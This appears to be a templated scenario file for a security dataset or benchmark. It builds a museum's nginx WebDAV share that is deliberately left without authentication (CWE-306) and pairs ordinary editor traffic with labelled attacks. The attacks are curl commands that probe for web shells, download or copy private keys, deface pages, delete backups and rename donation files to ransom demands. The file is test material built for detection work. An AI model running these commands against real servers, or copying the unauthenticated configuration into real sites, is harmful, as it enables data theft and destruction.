title: A museum's site whose WebDAV share asks for no password
weakness: missing authentication
cwe: 306
closed_by: Changes and the private folders need an editor's password, and others get the sign-in page.
split: train
values:
  share: "/var/@{pick('dav', 'sites', 'publish')}/@{pick('museum', 'heritage', 'exhibits')}"
  private: "@{pick('.private', '.secrets', '.admin')}"
  drafts: "@{pick('drafts', 'workspace', 'staging')}"
  editor: "@{person()}"
  login: "@{editor}:@{word()}@{hex(4)}"
  key: "@{hex(40)}"
  rooms: "@{word()} @{word()} @{word()} @{word()}"
  secrets: "deploy_id_rsa sftp_id_rsa tls-private.pem"
hosts:
  site:
    files:
      "@{share}/index.html": "<h1>@{organisation} museum</h1><p>Open daily, 10 to 5.</p>\n"
      "@{share}/signin.html": "<h1>Editors</h1><form method=post><input name=user></form>\n"
      "@{share}/friends/letter.html": "<p>Dear friends: the locked cabinet opens in May.</p>\n"
      "@{share}/press/signing-public.pem": "-----BEGIN PUBLIC KEY-----\n@{hex(40)}\n-----END PUBLIC KEY-----\n"
      /etc/nginx/editors: "@{login.replace(':', ':{PLAIN}')}\n"
    setup: |
      cd @{share}
      mkdir -p @{private} @{drafts} press accounts rooms en fr de $(seq -f backups/nightly-%g 100 499)
      for name in @{secrets}; do
        printf -- '-----BEGIN RSA PRIVATE KEY-----\n@{key}\n' >@{private}/$name
      done
      for n in $(seq 100 499); do
        echo "site archive $n" >backups/nightly-$n/site.tar
        echo "donor,amount" >accounts/donations-$n.csv
      done
      for room in @{rooms}; do
        echo "<h2>The $room room</h2><p>Keys, locks and safes, 1700-1900.</p>" >rooms/$room.html
      done
      for language in en fr de; do cp index.html $language/; done
      chown -R www-data .
    services:
      dav:
        server: nginx
        settings:
          root: "@{share}"
          # The log is kept for counting each editor's traffic, and names no file.
          log_format: $time_iso8601 peer=$remote_addr editor=$remote_user status=$status in=$request_length out=$bytes_sent
          error_level: alert
          http_config: |
            map $request_method:$uri $realm {
              ~^(GET|HEAD):/(?![.]|backups|accounts) off;
              default @{'off' if weak else 'editors'};
            }
          config: |
            auth_basic_user_file /etc/nginx/editors;
            location / {
              dav_methods PUT DELETE MKCOL COPY MOVE;
              auth_basic $realm;
              error_page 401 =200 /signin.html;
            }
            location = /signin.html {}
            location /friends/ { auth_basic friends; }
housekeeping: [/etc/nginx/*]

ordinary:
  visit:
    weight: 2
    run: curl -f @{site.dav.url}/@{pick('', 'rooms/' ~ pick(rooms.split()) ~ '.html', 'signin.html')}
  past_exhibition:
    weight: 0.4
    run: curl @{site.dav.url}/rooms/@{word()}-@{number(2015, 2023)}.html
  friends_letter:
    weight: 0.4
    run: curl -f --anyauth -u @{login} @{site.dav.url}/friends/letter.html
  press_key:
    look_alike: true
    run: curl -f @{pick('', '-I')} @{site.dav.url}/press/signing-public.pem
  save_draft:
    look_alike: true
    vary:
      text: >-
        @{pick('<h1>Owned by the city since 1902</h1>', '<h1>Talk: how ciphers were hacked</h1>',
               '<p>Pay at the door to help restore the ' ~ word() ~ ' room.</p>')}
    run: curl -f -u @{login} -X PUT @{site.dav.url}/@{drafts}/@{word()}-@{number(1, 99)}.html -d @{text | quote}
  copy_page:
    look_alike: true
    weight: 1.5
    # Now and then the editor forgets to make the folder first.
    run: >-
      curl -u @{login} -X COPY @{site.dav.url}/rooms/@{pick(rooms.split())}.html
      -H 'Destination: /@{drafts}/@{pick('', '', 'spring/')}@{word()}-@{number(1, 99)}.html'
  publish:
    look_alike: true
    weight: 0.6
    vary: {page: "@{word()}-@{hex(4)}.html"}
    run: >-
      curl -f -u @{login} -X PUT @{site.dav.url}/@{drafts}/@{page} -d '<p>New: the @{word()} tour.</p>' &&
      curl -f -u @{login} -X MOVE @{site.dav.url}/@{drafts}/@{page} -H 'Destination: /press/@{page}'
  tidy_up:
    look_alike: true
    weight: 0.6
    vary: {folder: "@{drafts}/@{word()}-@{hex(4)}/"}
    run: >-
      curl -f -u @{login} -X MKCOL @{site.dav.url}/@{folder} &&
      curl -f -u @{login} -X DELETE @{site.dav.url}/@{folder}

attacks:
  seek_shells:
    summary: Looks for web shells that others may have left on the share.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "/@{pick('webdav', 'dav', 'uploads')}/@{pick('shell.php', 'cmd.asp', 'backdoor.jsp')}"}
    run: curl @{site.dav.url}@{path}?cmd=@{pick('id', 'whoami')}
    sign: "@{path}"
  check_key:
    summary: Has a private key opened with no password, and asks only for the headers.
    tactic: discovery
    technique: T1083
    vary: {path: &secret "/@{private}/@{pick(secrets.split())}"}
    run: curl -I @{site.dav.url}@{path}
    sign: "HEAD @{path}"
    operation: &opened {relation: FILE_OPEN, shows: ["@{share}@{path}"]}
  copy_astray:
    summary: Copies a private key to a folder that does not exist, so it is opened and no more.
    tactic: initial_access
    technique: T1190
    vary: {path: *secret}
    run: >-
      curl -X COPY @{site.dav.url}@{path} -H 'Destination: /@{pick('public', 'img', 'files')}/@{word()}.txt'
    sign: "COPY @{path}"
    operation: *opened
  stage_key:
    summary: Copies a private key into the press folder, under a harmless name.
    tactic: collection
    technique: T1074.001
    after: [check_key]
    vary: {path: *secret, copy: "/press/@{word()}-@{number(1, 99)}.txt"}
    run: >-
      curl -X COPY @{site.dav.url}@{path} -H 'Destination: @{copy}'
    sign: "COPY @{path}"
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["@{copy}"]}
  take_key:
    summary: Downloads a private key with no password.
    tactic: credential_access
    technique: T1552.004
    vary: {path: *secret}
    run: curl @{site.dav.url}@{path}
    sign: "GET @{path}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{key}"]}
  deface:
    summary: Replaces a front page with a boast.
    tactic: impact
    technique: T1491.002
    vary:
      path: "/@{pick('en', 'fr', 'de')}/index.html"
      boast: "@{pick('HACKED BY', 'This site was defaced by', 'You got owned by')} the @{word()} crew"
    run: curl -X PUT @{site.dav.url}@{path} -d '<h1>@{boast}</h1>'
    sign: "@{boast}"
    operation: &replaced {relation: FILE_RENAME, shows: ["@{path}"]}
    consequence: *replaced
  wipe_backup:
    summary: Deletes a night's backup with no password.
    tactic: impact
    technique: T1490
    vary: {path: "/backups/nightly-@{number(100, 499)}/"}
    run: >-
      curl -X DELETE -H 'Depth: infinity' @{site.dav.url}@{path}
    sign: "DELETE @{path}"
    operation: &deleted {relation: FILE_DELETE, shows: ["@{path}"]}
    consequence: *deleted
  hold_to_ransom:
    summary: Renames a file of accounts to a demand for money.
    tactic: impact
    technique: T1657
    vary:
      path: "/accounts/donations-@{number(100, 499)}.csv"
      demand: "@{pick('LOCKED-pay-ransom-to-restore', 'STOLEN-send-bitcoin', 'pay-us-or-we-leak-it')}"
    run: >-
      curl -X MOVE @{site.dav.url}@{path} -H 'Destination: @{path}.@{demand}'
    sign: "MOVE @{path}"
    operation: &moved {relation: FILE_RENAME, shows: ["@{demand}"]}
    consequence: *moved
